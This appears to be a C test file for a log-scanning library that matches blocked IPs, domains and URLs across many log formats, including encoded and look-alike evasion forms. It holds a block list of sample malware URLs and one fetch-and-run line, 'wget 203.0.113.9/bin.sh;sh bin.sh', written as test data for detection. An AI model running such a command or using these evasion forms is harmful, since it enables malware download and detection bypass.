/* Lines as real programs write them, and what must be found in each. */
#include <stdio.h>

#include "failing_alloc.h"
#include "findings.h"

static const char list_text[] = "192.0.2.1\n120.0.0.0/8\n8.0.0.1\n2001:db8::1\nfe80::/10\n"
                                "2001:db8:1:2:3:4:5:6\n11:22::/32\nbad.example\ntracker.example\n"
                                "*.evil.example\n@@||ok.evil.example^\n"
                                "b\xC3\xBC"
                                "cher.example\n||intranet^\nhttp://files.example/mal.exe\n"
                                "http://files.example/a%20b,c\nhttp://files.example/dir/\n"
                                "http://files.example/get?id=1&x=2\nhttp://203.0.113.9/bin.sh\n"
                                "http://[2001:db8::9]/x\nhttp://files.example/q?a=1&amp;b=2\n";

struct example {
    const char *line;
    const char *found;
};

/* Each line is tried alone, and deep in a text at several alignments, where the screen is at work.
 */
static void check_examples(const struct example *examples, size_t count) {
    bloomline_blocklist *list = compile_list(list_text, "http://evil.example/fine", 0);
    bloomline_searcher *searcher;
    CHECK_OK(bloomline_searcher_create(&searcher, list));
    for (size_t i = 0; i < count; i++) {
        for (int lead = 0; lead < 130; lead += lead ? 9 : 70) {
            char text[1024];
            const int size = snprintf(text, sizeof text, "%*s%s%s", lead, lead ? "\n" : "",
                                      examples[i].line, lead ? "\n\n\n" : "");
            const char *found = findings(searcher, text, (size_t)size);
            CHECK_THAT(strcmp(found, examples[i].found) == 0, "in '%s' at %d: '%s', not '%s'",
                       examples[i].line, lead, found, examples[i].found);
        }
    }
    bloomline_searcher_free(searcher);
    bloomline_blocklist_free(list);
}

#define EXAMPLES(name, ...)                                                                        \
    TEST(name) {                                                                                   \
        static const struct example examples[] = {__VA_ARGS__};                                    \
        check_examples(examples, COUNT_OF(examples));                                              \
    }

/* clang-format off */
EXAMPLES(logs,
    {"192.0.2.1 - - [10/Oct/2024:13:55:36 +0000] \"GET /a.css HTTP/1.1\" 200 5 "
     "\"https://bad.example/\" \"Mozilla/5.0 Chrome/120.0.0.0 Safari/537.36\"",
     "192.0.2.1 https://bad.example/"},
    {"dnsmasq[812]: query[A] www.evil.example from 192.0.2.1", "www.evil.example 192.0.2.1"},
    {"client @0x7f 192.0.2.1#5353 (bad.example): query: bad.example IN A",
     "192.0.2.1 bad.example bad.example"},
    {"unbound: info: 192.0.2.1@53 BAD.Example. A IN", "192.0.2.1 BAD.Example"},
    {"sshd[1]: Received disconnect from 192.0.2.1: 11: Bye", "192.0.2.1"},
    {"postfix/smtpd[2]: connect from bad.example[192.0.2.1]:25 from=<a.b@bad.example>",
     "bad.example 192.0.2.1 bad.example"},
    {"MAC=00:11:22:33:44:55:11:22:33:44:55:66:08:00 SRC=192.0.2.1 DST=10.0.0.1", "192.0.2.1"},
    {"1.2 3 10.0.0.1 TCP_TUNNEL/200 9 CONNECT bad.example:443 - HIER_DIRECT/192.0.2.1 -",
     "bad.example 192.0.2.1"},
    {"%ASA-6-302013: Built outside:192.0.2.1/443 to inside:2001:db8::1/80",
     "192.0.2.1 2001:db8::1"},
    {"\"4624\",\"CORP\\bob\",\"::ffff:192.0.2.1\",\"\\\\bad.example\\c$\"\r",
     "::ffff:192.0.2.1 bad.example"},
    {"IP 192.0.2.1.443 > 10.0.0.1.51000: Flags [S]", "192.0.2.1"},
    {"IP 10.0.0.1.51000 > 192.0.2.1.https: Flags [S]", "192.0.2.1"},
    {"IP bad.example.443 > bad.example.domain: 1+ A? bad.example. (29)",
     "bad.example bad.example bad.example"},
    {"IP6 2001:db8::1.443 > 2001:db8::1.domain: UDP", "2001:db8::1 2001:db8::1"},
    {"tcp4 0 0 10.0.0.1.51000 192.0.2.1.https ESTABLISHED", "192.0.2.1"},
    {"tcp4 0 0 192.0.2.1.51000 10.0.0.1.22 ESTABLISHED", "192.0.2.1"})

EXAMPLES(boundaries,
    {"192.0.2.10 1192.0.2.1 192.0.2.1a v192.0.2.1 192.0.2.1.example", ""},
    {"1.3.6.1.4.1.192.0.2.1 1.192.0.2.1 192.0.2.1.5 192.0.2.1.5.77 1.2.0.192.in-addr.arpa", ""},
    {"notbad.example not-bad.example bad.example.org bad.examples www.bad.example", ""},
    {"bad.example-cdn.net _bad.example bad.example@mail.test notevil.example", ""},
    {"It was 192.0.2.1. Or bad.example. Or...bad.example...", "192.0.2.1 bad.example bad.example"},
    {"192.0.2.1-192.0.2.1->192.0.2.1_access.log", "192.0.2.1 192.0.2.1 192.0.2.1"},
    {"192.000.002.001,120.1.2.3/24;[192.0.2.1]", "192.000.002.001 120.1.2.3 192.0.2.1"},
    {"Domain=.bad.example; *.bad.example -bad.example", "bad.example bad.example bad.example"},
    {"/var/www/bad.example/index.html", "bad.example/index.html"},
    {"ok.evil.example a.ok.evil.example _srv.a.evil.example", "_srv.a.evil.example"},
    {"intranet http://intranet/x", "http://intranet/x"})

EXAMPLES(ipv6,
    {"2001:DB8:0:0:0:0:0:1 2001:0db8:0000::0001", "2001:DB8:0:0:0:0:0:1 2001:0db8:0000::0001"},
    {"[2001:db8::1]:443 [IPv6:2001:db8::1] addr:2001:db8::1.", "2001:db8::1 2001:db8::1 2001:db8::1"},
    {"from 2001:db8::1: 11: 2001:db8::1#53 2001:db8::1:51234", "2001:db8::1 2001:db8::1 2001:db8::1"},
    {"2001:db8:1:2:3:4:5:6:443", "2001:db8:1:2:3:4:5:6"},
    {"fe80::1%eth0 fe80::2%41 [fe80::3%25en0]:80", "fe80::1 fe80::2 fe80::3"},
    {"0:0:0:0:0:ffff:192.0.2.1 ::FFFF:c000:201 ::ffff:192.0.2.1:80",
     "0:0:0:0:0:ffff:192.0.2.1 ::FFFF:c000:201 ::ffff:192.0.2.1"},
    {"for outside-1:2001:db8::1/443 to Gi0/1:2001:db8::1 at 09:00:00:2001:db8::1",
     "2001:db8::1 2001:db8::1 2001:db8::1"},
    {"a.log:17:2001:db8:1:2:3:4:5:6 a.log:2017:2001:db8::1 2600:2001:db8::1",
     "2001:db8:1:2:3:4:5:6 2001:db8::1"},
    {"2001:db8::1-2001:db8::1", "2001:db8::1 2001:db8::1"},
    {"2001:db8::10 2001:db8::1:5 12001:db8::1 x2001:db8::1 2001:db8::1g std::vector ::", ""},
    {"MD5:aa:bb:11:22:33:44:55:66:77:88", ""},
    {"http://[2001:db8::9]:80/x http://[2001:db8::9]/y", "http://[2001:db8::9]:80/x"})

EXAMPLES(urls,
    {"GET http://files.example/mal.exe?x=1 200", "http://files.example/mal.exe?x=1"},
    {"files.example http://files.example/ files.example/mal.exe2 203.0.113.9", ""},
    {"(see HTTPS://u:p@cdn.files.example.:8443/x/../mal.exe).",
     "HTTPS://u:p@cdn.files.example.:8443/x/../mal.exe"},
    {"1,files.example/mal.exe,200,'http://203.0.113.9/bin.sh'",
     "files.example/mal.exe http://203.0.113.9/bin.sh"},
    {"wget 203.0.113.9/bin.sh;sh bin.sh", "203.0.113.9/bin.sh"},
    {"http://files.example/a%20b,c http://files.example/dir/x#top",
     "http://files.example/a%20b,c http://files.example/dir/x"},
    {"url=http://files.example/get?id=1&x=2 ok", "http://files.example/get?id=1&x=2"},
    {"<http://evil.example/fine> (http://evil.example/fine). http://evil.example/finer",
     "http://evil.example/finer"},
    {"http://3221225985/ http://0xC0.0.2.1 http://u@010.0.0.1/ 010.0.0.1",
     "http://3221225985/ http://0xC0.0.2.1 http://u@010.0.0.1/"},
    {"get 010.0.0.1/x", "010.0.0.1/x"},
    {"http://bad.example@good.test/ http://good.test@bad.example", "http://good.test@bad.example"},
    {"/r?to=http://files.example/mal.exe&h=bad.example&ip=192.0.2.1",
     "http://files.example/mal.exe bad.example 192.0.2.1"},
    {"https://good.test/r?u=https%3A%2F%2Ffiles.example%2Fmal.exe&x=1",
     "https%3A%2F%2Ffiles.example%2Fmal.exe"},
    {"u=http%253A%252F%252Fbad%252Eexample%252F", "http%253A%252F%252Fbad%252Eexample%252F"},
    {"u=http%3a%2f%2fevil.example%2ffine&q=a%20bad.example%2C2001%3Adb8%3A%3A1",
     "bad.example 2001%3Adb8%3A%3A1"})

EXAMPLES(paths_in_fields_of_their_own,
    {"1\tGET\tfiles.example\t/mal.exe\t-\t1.1", "files.example"},
    {"1\tGET\tfiles.example\t/good.exe\t-\t1.1", ""},
    {"1\tGET\tevil.example\t/fine\t-", ""},
    {"1\tGET\t203.0.113.9:81\t/bin.sh\t-", "203.0.113.9:81"},
    {"{\"hostname\":\"files.example\",\"http_port\":81,\"url\":\"\\/mal.exe\"}", "files.example"},
    {"{\"host\": \"files.example\", \"uri\": \"/dir/x\"}", "files.example"},
    {"hostname=\"files.example\" url=\"/mal.exe\"", "files.example"},
    {"files.example \"GET /mal.exe HTTP/1.1\"", "files.example"},
    {"CEF:0|A|B|1|7|web|3|request=/mal.exe act=allow dhost=files.example", "files.example"},
    {"{\"cs(Host)\":\"files.example\",\"dir\":\"/tmp\",\"cs-uri-stem\":\"/mal.exe\"}", "files.example"},
    {"files.example 10.0.0.1 - - [01/Jan/2026:00:00:00 +0000] \"GET /mal.exe HTTP/1.1\"", "files.example"},
    {"request: \"GET /mal.exe HTTP/1.1\", host: \"files.example\"", "files.example"},
    {"<Host>files.example</Host><Path>/mal.exe</Path>", "files.example"},
    {"1,files.example,GET,/mal.exe,200", "files.example"},
    {"host:files.example path:/mal.exe", "files.example"},
    {"/1 /2 /3 /4 /5 /6 /7 /8 /9 files.example /a /b /c /mal.exe /d", "files.example"},
    {"GET http files.example 80 /get id=1&x=2 - 200", "files.example"},
    {"GET http files.example 80 /get ?id=1&x=2 - 200", "files.example"},
    {"{\"host\":\"files.example\",\"path\":\"/get\",\"queryString\":\"id=1&x=2\"}", "files.example"},
    {"{\"cs-uri-query\":\"id=1&x=2\",\"cs-uri-stem\":\"/get\",\"cs-host\":\"files.example\"}", "files.example"},
    {"GET\tfiles.example\t/get\t200\t-\tcurl/8\tid=1&x=2\t-", "files.example"},
    {"files.example [**] /mal.exe [**] curl/8", "files.example"},
    {"host=https://files.example path=/mal.exe http://evil.example /fine", "files.example http://evil.example"},
    {"GET http files.example 80 /get id=1&x=3 - 200", ""},
    {"files.example /dir/a /dir/b /mal.exe evil.example", "files.example evil.example"},
    {"evil.example /bad agent=/fine", "evil.example"},
    {"GET /mal.exe referer http://files.example/ files.example/a", ""},
    {"files.example http://good.test/mal.exe x/mal.exe", ""},
    {"/mal.exe\nfiles.example\n/mal.exe", ""})

EXAMPLES(cef_leef_and_xml,
    {"request=http://files.example/get?id\\=1&x\\=2 act=allow", "http://files.example/get?id\\=1&x\\=2"},
    {"LEEF:2.0|A|B|1|7|^|url=http://files.example/mal.exe^act=allow", "http://files.example/mal.exe"},
    {"url=http://files.example/a%20b,c~act=allow files.example/mal.exe~", "http://files.example/a%20b,c"},
    {"<a>http://files.example/get?id=1&amp;x=2</a>", "http://files.example/get?id=1&amp;x=2"},
    {"\"files.example/get?id=1\\u0026amp;x=2\"", "files.example/get?id=1\\u0026amp;x=2"},
    {"&quot;http://files.example/mal.exe&quot;&lt;bad.example&gt;", "http://files.example/mal.exe bad.example"},
    {"http:&#x2F;&#x2F;files&#46;example&#47;mal.exe b&#252;cher&#x2e;example",
     "http:&#x2F;&#x2F;files&#46;example&#47;mal.exe b&#252;cher&#x2e;example"},
    {"http://files.example/q?a=1&amp;b=2", "http://files.example/q?a=1&amp;b=2"})

EXAMPLES(counted_labels,
    {"Q [0001 D NOERROR] A (3)bad(7)example(0)", "(3)bad(7)example(0)"},
    {"Name \"(10)abcdefghij[C00C](4)evil(7)example(0)\"", "(10)abcdefghij[C00C](4)evil(7)example(0)"},
    {"(3)www(3)bad(7)example(0) (3)bad(7)example(3)org(0) (4)bad(7)example(0) (3)bad(7)example", ""})

EXAMPLES(escapes,
    {"{\"u\":\"http:\\/\\/files.example\\/mal.exe\"}", "http:\\/\\/files.example\\/mal.exe"},
    {"\\\"http:\\\\/\\\\/files.example\\\\/mal.exe\\\"", "http:\\\\/\\\\/files.example\\\\/mal.exe"},
    {"files.example/get?id=1\\u0026x=2\"", "files.example/get?id=1\\u0026x=2"},
    {"a\\nbad.example\\r\\n192.0.2.1\\tb\\u003cbad.example\\u003e", "bad.example 192.0.2.1 bad.example"},
    {"\\x22bad.example\\x22 bad\\u002eexample", "bad.example bad\\u002eexample"},
    {"C:\\cache\\tracker.example\\bad.example", "tracker.example bad.example"},
    {"one#012bad.example#011192.0.2.1", "bad.example 192.0.2.1"},
    {"\033[1;31mbad.example\033[0m \\u001b[32m192.0.2.1\\u001b[0m", "bad.example 192.0.2.1"},
    {"a%208.0.0.1%20b a%20bad.example%20b", "8.0.0.1 bad.example"},
{"50%bad.example", "bad.example"})

EXAMPLES(other_scripts,
    {"B\u00DCCHER.example xn--bcher-kva.example b\\u00fccher.example b%C3%BCcher.example",
     "B\u00DCCHER.example xn--bcher-kva.example b\\u00fccher.example b%C3%BCcher.example"},
    {"\u00FCbad.example bad.example\u00E9 \u4E2D\u6587.bad.example", ""},
    {"\u201Cbad.example\u201D\u00A0192.0.2.1\u2026 \xFF" "bad.example\xFE",
     "bad.example 192.0.2.1 bad.example"},
    {"\u8BBF\u95EEb\u00FCcher.example\u548C\u00FCbad.example", "b\u00FCcher.example"},
    {"b\u00FC\u00ADcher.example \uFEFFbad\u200B.example\u200B b\u00FCcher\u3002example\u3002",
     "b\u00FC\u00ADcher.example bad\u200B.example b\u00FCcher\u3002example"},
    {"bad\\uff0eexample bad%EF%BD%A1example bad\\xef\\xbd\\xa1example \uFF42ad\uFF0Eexample",
     "bad\\uff0eexample bad%EF%BD%A1example bad\\xef\\xbd\\xa1example \uFF42ad\uFF0Eexample"},
    {"\u5B8C\u3002bad.example\u3002\u6B21 see\u200Bbad.example www\u3002bad\u3002example",
     "bad.example bad.example"},
    {"\u8BBF\u95EEbad.example\u548C192.0.2.1\u3002http://files.example/mal.exe\u65F6",
     "bad.example 192.0.2.1 http://files.example/mal.exe"})
/* clang-format on */

static bool join_texts(void *context, const bloomline_indicator *indicator) {
    char *end = (char *)context + strlen(context);
    const int size = (int)indicator->text_size;
    snprintf(end, 100, "%s%c:%.*s ", indicator->is_alternative ? "or " : "", "anu"[indicator->kind],
             size, indicator -> text);
    return true;
}

TEST(the_extractor_gives_every_reading_without_escapes) {
    static const char line[] = "[::1]:80 a.html (http:\\/\\/u@b%2Eexample:81\\/c) 1.1 12:30:59";
    char joined[1000] = "";
    CHECK_OK(bloomline_extract(line, strlen(line), join_texts, joined));
    CHECK_THAT(strcmp(joined, "a:::1 n:a.html u:http://b.example/c or u:http://b.example/c) ") == 0,
               "%s", joined);
}

static bool stop_at_once(void *context, const bloomline_search_hit *hit) {
    *(size_t *)context += 1 + hit->offset;
    return false;
}

TEST(a_callback_can_stop_and_failures_are_errors) {
    static const char line[] = "192.0.2.1 bad.example";
    bloomline_blocklist *list = compile_list(list_text, "http://evil.example/fine", 0);
    bloomline_searcher *searcher;
    CHECK_STATUS(bloomline_searcher_create(&searcher, NULL), BLOOMLINE_ERROR_ARGUMENT);
    for (size_t successes = 0;; successes++) {
        failing_alloc_arm(successes);
        const bloomline_status status = bloomline_searcher_create(&searcher, list);
        if (!failing_alloc_disarm()) break;
        CHECK(status == BLOOMLINE_ERROR_MEMORY && !searcher);
    }
    size_t calls = 0;
    CHECK_OK(bloomline_search(searcher, line, strlen(line), stop_at_once, &calls));
    CHECK_OK(bloomline_search(searcher, NULL, 0, stop_at_once, &calls));
    CHECK_EQUAL(calls, 1);
    CHECK_STATUS(bloomline_search(searcher, NULL, 1, stop_at_once, NULL), BLOOMLINE_ERROR_ARGUMENT);
    CHECK_STATUS(bloomline_extract(line, 1, NULL, NULL), BLOOMLINE_ERROR_ARGUMENT);
    failing_alloc_arm(0);
    CHECK_STATUS(bloomline_search(searcher, line, 1, stop_at_once, NULL), BLOOMLINE_ERROR_MEMORY);
    CHECK(failing_alloc_disarm());
    bloomline_searcher_free(searcher);
    bloomline_blocklist_free(list);
}
